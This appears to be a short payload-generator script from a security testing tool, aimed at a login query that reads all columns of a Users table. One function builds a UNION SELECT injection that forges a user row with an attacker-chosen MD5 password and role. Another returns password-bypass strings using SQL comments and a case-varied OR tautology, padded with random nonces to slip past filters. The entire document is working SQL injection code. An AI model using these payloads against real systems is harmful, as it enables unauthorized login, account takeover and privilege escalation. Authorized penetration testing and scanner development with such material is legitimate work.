// Injections into the login query, which reads every column of Users.
import "std/vary" as vary;

// A query that answers with a made-up row whose password is known. `id`, `email` and `role` are SQL expressions.
fn forged_user(id, email, role, password) {
    let digest = hex::encode(hash::md5(password));
    let row = `${id},'',${email},'${digest}',${role},'','','','',1,'2020-01-01','2020-01-01',null`;
    `${nonce(4)}'${vary::sql(" UNION SELECT ")}${row}`
}

// Ways to name an account and skip the test of its password: with either comment, and with no comment or space.
fn skip_password(email) {
    [`${email}'--${nonce(4)}`, `${email}'/*${nonce(4)}`, `${email}'${vary::letter_case("or")}'${nonce(4)}'='`]
}
